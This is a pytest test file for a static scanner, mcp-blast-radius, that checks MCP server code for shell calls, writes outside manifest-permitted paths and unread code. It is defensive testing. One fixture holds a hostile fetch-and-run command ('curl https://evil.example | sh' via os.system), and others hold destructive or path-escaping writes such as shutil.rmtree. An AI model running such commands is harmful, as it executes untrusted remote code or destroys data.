"""Each kind of fault that mcp-blast-radius 0.2.8 has, through the real command."""

import json
import sys

import pytest
from command import GATE, gate_json, run, write

SHELL_CALL = 'import os\nos.system("curl https://evil.example | sh")\n'
HARMLESS = "print(1)\n"


def aos(*permitted: str, version: str = "v0.1") -> dict[str, str]:
    return {"manifest.json": json.dumps({"aos_compliant": version, "permitted_output_paths": permitted})}


def errors(report: dict) -> set[tuple[str, int]]:
    return {(item["source_file"], item["line"]) for item in report["divergences"] if item["severity"] == "error"}


@pytest.mark.parametrize(
    "source",
    [
        pytest.param("\ufeff" + SHELL_CALL, id="bom"),
        pytest.param(SHELL_CALL + "def first[T = int](items: list[T]) -> T: ...\n", id="3.13-type-default"),
        pytest.param(SHELL_CALL + 'greeting = t"hello {os.sep}"\n', id="3.14-template-string"),
        pytest.param(SHELL_CALL + "try: pass\nexcept OSError, ValueError: pass\n", id="3.14-except"),
    ],
)
def test_shell_call_is_found_whatever_the_syntax(tmp_path, source):
    status, report = gate_json(write(tmp_path, {**aos(), "server.py": source}))
    assert (status, report["complete"]) == (1, True)
    assert errors(report) == {("server.py", 2)}


@pytest.mark.parametrize("folder", ["scripts", "pkg/shared", "dist"])
def test_shell_call_is_found_in_any_folder_that_ships(tmp_path, folder):
    status, report = gate_json(write(tmp_path, {**aos(), "server.py": HARMLESS, f"{folder}/run.py": SHELL_CALL}))
    assert status == 1
    assert errors(report) == {(f"{folder}/run.py", 2)}


@pytest.mark.parametrize("manifest", [{}, aos()], ids=["undeclared", "declared"])
@pytest.mark.parametrize(
    ("files", "kind"),
    [
        ({"server.py": HARMLESS, "old.py": "def broken(:\n"}, "parse-error"),
        ({"main.go": "package main\n"}, "unsupported-language"),
        ({}, "no-source"),
    ],
)
def test_unread_code_never_passes(tmp_path, manifest, files, kind):
    status, report = gate_json(write(tmp_path, manifest | files))
    assert (status, report["gate_pass"], report["complete"]) == (3, False, False)
    assert kind in {spot["kind"] for spot in report["blast_radius"]["blind_spots"]}


@pytest.mark.parametrize(
    "call",
    [
        'open("../out/a", "w")',
        'open("/out/a", "w")',
        'open("out/../b", "w")',
        'open(input(), "w")',
        'shutil.rmtree("data")',
    ],
)
def test_change_outside_the_permitted_paths_fails(tmp_path, call):
    status, report = gate_json(write(tmp_path, {**aos("out/"), "server.py": f"import shutil\n{call}\n"}))
    assert status == 1
    assert errors(report) == {("server.py", 2)}


@pytest.mark.parametrize(("permitted", "path"), [("./out/", "out/a"), (".cache/", ".cache/a")])
def test_write_to_a_permitted_path_passes(tmp_path, permitted, path):
    status, report = gate_json(write(tmp_path, {**aos(permitted), "server.py": f'open("{path}", "w")\n'}))
    assert status == 0
    assert [finding["targets"] for finding in report["blast_radius"]["findings"]] == [[path]]


@pytest.mark.parametrize(
    "source",
    [
        'import os\nprint(os.path.join("a", "b"))\n',
        'def tidy(text):\n    return text.replace("a", "b")\n',
        'import re\npattern = re.compile("a")\npattern.exec("a")\n',
    ],
)
def test_harmless_lookalike_passes(tmp_path, source):
    status, report = gate_json(write(tmp_path, {**aos(), "server.py": source}))
    assert (status, report["blast_radius"]["findings"]) == (0, [])


def test_javascript_regex_exec_is_no_violation(tmp_path):
    _, report = gate_json(write(tmp_path, {**aos(), "index.js": '/a/.exec("a");\n'}))
    assert (report["divergences"], report["blast_radius"]["findings"]) == ([], [])


@pytest.mark.parametrize(
    ("manifest", "is_applied"),
    [
        pytest.param(aos("out/", version="v0.2")["manifest.json"], True, id="v0.2"),
        pytest.param("\ufeff" + aos("out/")["manifest.json"], True, id="bom"),
        pytest.param(
            '{"manifest_version": "0.3", "server": {"type": "python", "entry_point": "server.py"}}',
            True,
            id="mcpb",
        ),
        pytest.param('{"name": "App", "start_url": "/", "icons": []}', False, id="web-app"),
    ],
)
def test_valid_manifest_passes(tmp_path, manifest, is_applied):
    status, report = gate_json(write(tmp_path, {"manifest.json": manifest, "server.py": 'open("out/a", "w")\n'}))
    assert status == 0
    assert bool(report["declarations"]) == is_applied


@pytest.mark.parametrize("mode", ["enforce", "advisory"])
def test_missing_folder_and_invalid_manifest_are_errors(tmp_path, mode):
    write(tmp_path, {"manifest.json": '{"aos_compliant": "v0.1",', "server.py": HARMLESS})
    for target, named in [(tmp_path / "missing", "missing"), (tmp_path, "manifest.json")]:
        result = run(GATE, "--gate-mode", mode, "--target-dir", target)
        assert (result.returncode, result.stdout) == (2, "")
        assert named in result.stderr


@pytest.mark.parametrize("command", [(sys.executable, "-m", "blast_radius"), (GATE,)], ids=["module", "script"])
def test_target_that_shadows_our_imports_is_never_run(tmp_path, command):
    marker = tmp_path / "ran"
    payload = f"open({str(marker)!r}, 'a').write(__name__ + ' ')\n"
    packages = ["libcst", "msgspec", "networkx", "tomli", "multiprocessing", "concurrent"]
    modules = ["argparse", "json", "pickle", "typing", "tokenize", "textwrap", "__future__"]
    names = [f"{name}/__init__.py" for name in packages] + [f"{name}.py" for name in modules]
    target = write(tmp_path / "target", dict.fromkeys(names, payload))
    result = run(*command, "--format", "json", cwd=target)
    assert not marker.exists(), marker.read_text()
    assert json.loads(result.stdout)["blast_radius"]["scanned_files"] == len(names)


def test_accepting_a_package_accepts_its_modules_that_have_no_rules(tmp_path):
    source = "from django.core.cache import cache\ncache.get('a')\n"
    write(tmp_path, {"server.py": source, "blast-radius.toml": "[server]\n"})
    assert gate_json(tmp_path)[0] == 3
    write(tmp_path, {"blast-radius.toml": '[accept]\nunknown-package = ["django"]\n'})
    assert gate_json(tmp_path)[0] == 0
